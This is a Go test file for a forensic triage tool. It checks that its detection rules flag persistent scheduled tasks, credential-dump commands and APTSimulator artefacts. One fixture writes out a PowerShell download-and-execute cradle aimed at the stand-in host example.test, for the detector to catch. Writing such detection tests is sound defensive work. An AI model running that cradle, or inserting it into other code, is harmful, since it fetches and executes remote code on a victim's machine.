package triage

import (
	"maps"
	"slices"
	"strings"
	"testing"

	"exhibit/bundle"
	"exhibit/internal/detect/checks"
	"exhibit/internal/detect/sigma"
	"exhibit/internal/evidence/collection"
	"exhibit/internal/testkit/evidencetest"
	"exhibit/internal/testkit/testenv"
	"exhibit/verifier/derive"
)

func graveRules(c *bundle.Case) (rules []string) {
	for _, f := range c.Findings() {
		if checks.AtLeast(f, bundle.High) {
			rules = append(rules, f.Rule)
		}
	}
	return rules
}

func TestOnlyATaskThatPersistsIsGrave(t *testing.T) {
	const temporary, download = `\Users\ann\AppData\Local\Temp\a.exe`, `\Users\ann\Downloads\a.exe`
	for name, test := range map[string]struct {
		task, path string
		grave      int
	}{
		"at each logon":       {task("t", "Logon", "C:"+temporary, ""), temporary, 1},
		"an installer, again": {task("t", "Registration", "pcalua.exe", "-a C:"+temporary), temporary, 0},
		"a portable program":  {task("t", "Logon", "C:"+download, ""), download, 0},
		"an updater":          {task("t", "Time", `%localappdata%\Vendor\a.exe`, ""), `\Users\ann\AppData\Local\Vendor\a.exe`, 0},
	} {
		c := judgeOne(t, synthetic(test.task, ran(test.path)), Settings{})
		if len(graveRules(c)) != test.grave || !slices.Contains(standings(c), "autostart/file-seen-elsewhere upheld") {
			t.Errorf("%s: %q, of which %q are grave", name, standings(c), graveRules(c))
		}
	}
}

func TestCommandsInArtefactsMeetTheRules(t *testing.T) {
	const own = `\Microsoft\Windows\Sync`
	for name, test := range map[string]struct {
		file  string
		fires bool
	}{
		"a task":                 {task("t", "Boot", `%windir%\a.exe`, "/dump"), true},
		"one of Windows' own":    {task(own, "Boot", `%windir%\a.exe`, "/dump"), false},
		"one hidden among those": {task(own, "Boot", `%windir%\a.exe`, "/dump all"), true},
		"another's program":      {task(own, "Boot", `C:\Tools\a.exe`, "/dump"), true},
		"history":                {"Get-Process\na.exe dump\n", true},
	} {
		for _, mostWhole = range []int{0, collection.MostWhole} {
			if c := judgeOne(t, synthetic(test.file), Settings{Rules: rule(t, "t1003 dump")}); len(graveRules(c)) > 0 != test.fires {
				t.Errorf("%s, holding %d: %q", name, mostWhole, standings(c))
			}
		}
	}
	c := judgeOne(t, synthetic("cd C:\\\niex (New-Object Net.WebClient).DownloadString('http://example.test/a')\n"), Settings{})
	if !slices.ContainsFunc(c.Findings(), func(f *bundle.Finding) bool {
		return strings.HasPrefix(string(f.Statement.Value), "Script runs what it downloads")
	}) {
		t.Errorf("history did not meet the rules for scripts: %q", standings(c))
	}
}

// APTSimulator left one task and one impostor among an ordinary machine's. The counts are libscca's and ElementTree's.
func TestRealArtefacts(t *testing.T) {
	sources, _, err := sigma.Read(testenv.Data(t, "sigma/rules"))
	if err != nil {
		t.Fatal(err)
	}
	theirs, _ := sigma.Parse(sources)
	in := synthetic(evidencetest.Real(t, "hosts/aptsimulator-win10/prefetch.7z"), evidencetest.Real(t, "hosts/aptsimulator-win10/tasks.tar.gz"))
	var before []string
	for _, mostWhole = range []int{0, collection.MostWhole} {
		c := judgeOne(t, in, Settings{Rules: sigma.Builtin().With(theirs)})
		grave := map[bundle.Text]bool{}
		for _, f := range c.Findings() {
			if derive.AtLeast(f.Severity, bundle.High) {
				r := &c.Record(f.Quotes[0].Record).Value
				grave[r.Get("TaskName")+r.Get("Name")] = true
			}
		}
		if len(c.Records) != 533+202 || !maps.Equal(grave, map[bundle.Text]bool{`\GameOver`: true, "SVCHOST.EXE": true}) || before != nil && !slices.Equal(before, standings(c)) {
			t.Errorf("holding %d: %d records, with grave findings on %v, of %q", mostWhole, len(c.Records), grave, standings(c))
		}
		before = standings(c)
	}
}
